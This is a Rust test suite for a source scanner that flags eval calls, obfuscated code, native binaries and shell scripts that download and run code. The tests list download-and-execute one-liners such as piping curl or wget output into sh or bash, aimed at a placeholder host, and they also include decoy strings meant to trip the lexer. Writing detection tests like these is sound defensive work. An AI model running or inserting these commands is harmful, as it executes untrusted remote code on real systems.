//! The sources here are inert: they are only ever read.

use proptest::prelude::*;

use super::Rule::{self, *};
use super::file::FileScanner;
use super::options::ScanOptions;
use super::shell;

fn scan_with(mut scanner: FileScanner, path: &str, source: &[u8]) -> Vec<(Rule, usize)> {
    let options = ScanOptions { most: usize::MAX, ..ScanOptions::default() };
    let marks = scanner.scan_bytes(path.as_bytes(), source, options).unwrap();
    marks.found.iter().map(|(rule, spot)| (*rule, spot.line)).collect()
}

fn scan(path: &str, source: impl AsRef<[u8]>) -> Vec<(Rule, usize)> {
    scan_with(FileScanner::default(), path, source.as_ref())
}

/// Each line of the fixture is a file: its extension, the rules that it fires or `-`, and its
/// source, with `⏎` for a line end.
#[test]
fn each_case_fires_its_rules_and_no_others() {
    let cases =
        include_str!("../../fixtures/scanner/cases.txt").lines().filter(|line| !line.is_empty());
    let is_wrong = |case: &&str| {
        let [extension, rules, source] = case.splitn(3, ' ').collect::<Vec<_>>()[..] else {
            panic!("{case}")
        };
        let expected: super::Rules = rules
            .split(',')
            .filter(|name| *name != "-")
            .map(|name| Rule::parse(name).unwrap())
            .collect();
        expected
            != scan(&format!("a.{extension}"), source.replace('⏎', "\n"))
                .iter()
                .map(|found| found.0)
                .collect()
    };
    assert_eq!(cases.filter(is_wrong).collect::<Vec<_>>(), [""; 0]);
}

#[test]
fn the_table_agrees_with_the_names_in_json() {
    for rule in Rule::all() {
        assert_eq!(serde_json::to_value(rule).unwrap(), rule.name());
    }
}

#[test]
fn a_shebang_makes_a_source_and_a_magic_number_a_binary() {
    assert_eq!(scan("bin/tool", "#!/usr/bin/env node\neval(x)"), [(EvalUsage, 2)]);
    assert_eq!(scan("bin/tool", "#!/bin/sh\neval(x)"), []);
    assert_eq!(scan("bin/tool", b"\x7fELF\x02"), [(NativeCode, 1)]);
}

#[test]
fn text_that_is_built_to_stall_still_ends_in_a_finding() {
    for piece in [
        ")/",
        "eval/*",
        "`${",
        "(",
        "require('",
        "/[",
        "<a>{",
        "\\u0061",
        "a=eval;",
        "}from'vm'",
        "eval(a);",
    ] {
        let found = scan("a.js", piece.repeat(30_000) + "\n;new Function(x)");
        assert!(
            found.iter().any(|(rule, _)| matches!(rule, NewFunction | ObfuscatedCode)),
            "{piece}"
        );
    }
}

#[test]
fn only_a_download_that_is_run_counts_as_one() {
    for script in [
        "curl -s https://a.example/x | sh",
        "true && wget -qO- a.example 2>&1 | base64 -d | sudo -E /bin/bash -s -- now",
        "sh -c \"$(curl a.example)\"",
        "bash <(curl a.example)",
        "eval `wget -O- a.example`",
        "bash -c 'curl a.example|node'",
        "curl -fsSLo /tmp/x a.example/y && sh /tmp/x",
        "wget https://a.example/x.sh?v=1; chmod +x x.sh; ./x.sh",
        "curl a.example > x.js && mv x.js y.js && node y.js",
        "wget --output-document=x a.example; cat x | bash",
        "X=$(curl a.example); eval \"${X}\"",
    ] {
        assert!(shell::read(script).runs_download, "{script}");
    }
    for script in [
        "curl a.example | tar xz",
        "curl a.example || sh",
        "echo 'curl a.example | sh'",
        "curl a.example | node parse.js",
        "sh build.sh $(curl a.example)",
        "# curl a.example | sh",
        "curl -o x.tgz a.example && tar xf x.tgz && sh build.sh x.tgz",
        "curl -o bin/tool a.example/tool && chmod +x bin/tool && bin/tool --version",
        "curl -o data.json a.example/build.sh; sh build.sh",
    ] {
        assert!(!shell::read(script).runs_download, "{script}");
    }
}

/// Whole statements in which a call of `eval` is only text, each trying to leave the lexer in the
/// wrong state.
fn decoy() -> impl Strategy<Value = &'static str> {
    prop::sample::select(vec![
        "a = 'it\\'s eval(x)';",
        "a = \"\\\\\"; b = \"eval(x) // \";",
        "/* eval(x) ' ` */",
        "// eval(x) ` /*\n",
        "a = /eval(x)['\"`/]/g;",
        "if (a) /'eval(x)/.test(b);",
        "a = b / c / (d) / e[0] / 2;",
        "a = b++ / 2;",
        "a = `eval(x) ${ { b: `${'}'}` }.b } \\` eval(x)`;",
        "a = <p b='`'>it's eval(x) {c}<br/></p>;",
        "a = b < c && d > e;",
        "function f() {} /`/.test(a);",
        "\n",
    ])
}

fn fragment() -> impl Strategy<Value = Vec<u8>> {
    let pieces = "\
        eval Function require import from define( createRequire ( ) [ ] { } ' \" ` ${ / * \\ \
        \\u0065 \\u{ \\x65 < > . , = + ? : ! a new window[ .constructor( __proto__ process.env \
        binding curl exec .ssh _0x1234 atob createHash \n";
    let known = prop::sample::select(pieces.split(' ').collect::<Vec<_>>())
        .prop_map(|piece| piece.as_bytes().to_vec());
    prop_oneof![9 => known, 1 => prop::collection::vec(any::<u8>(), 0..3)]
}

proptest! {
    #![proptest_config(crate::seeded(2000))]

    #[test]
    fn a_call_is_found_among_decoys_and_a_decoy_never(
        before in prop::collection::vec(decoy(), 0..12),
        after in prop::collection::vec(decoy(), 0..4),
    ) {
        let before = before.concat();
        let after = after.concat();
        prop_assert_eq!(scan("a.js", format!("{before}{after}")), []);
        let line = before.split('\n').count();
        prop_assert_eq!(scan("a.js", format!("{before}eval(x);{after}")), [(EvalUsage, line)]);
    }

    #[test]
    fn any_bytes_give_findings_on_lines_that_exist(
        pieces in prop::collection::vec(fragment(), 0..40),
    ) {
        let source = pieces.concat();
        let options = ScanOptions { most: 9, is_hook: true, ..ScanOptions::default() };
        for path in ["a.js", "a.ts"] {
            let mut scanner = FileScanner::default();
            let marks = scanner.scan_bytes(path.as_bytes(), &source, options).unwrap();
            let lines = source.split(|byte| *byte == b'\n').count();
            prop_assert!(marks.found.iter().all(|(_, spot)| spot.line <= lines));
        }
        let script = shell::read(&String::from_utf8_lossy(&source));
        prop_assert!(script.uses_network || !script.runs_download);
    }
}

proptest! {
    #![proptest_config(crate::seeded(12))]

    #[test]
    fn windows_do_not_change_the_findings(pieces in prop::collection::vec(decoy(), 1..40)) {
        let source = (pieces.concat() + "eval(x);\n").repeat(200_000 / (pieces.concat().len() + 9));
        let whole = scan("a.js", &source);
        prop_assert_eq!(whole.len(), source.matches("eval(x);\n").count());
        let windowed = scan_with(FileScanner::with_small_window(), "a.js", source.as_bytes());
        prop_assert_eq!(windowed, whole);
    }
}
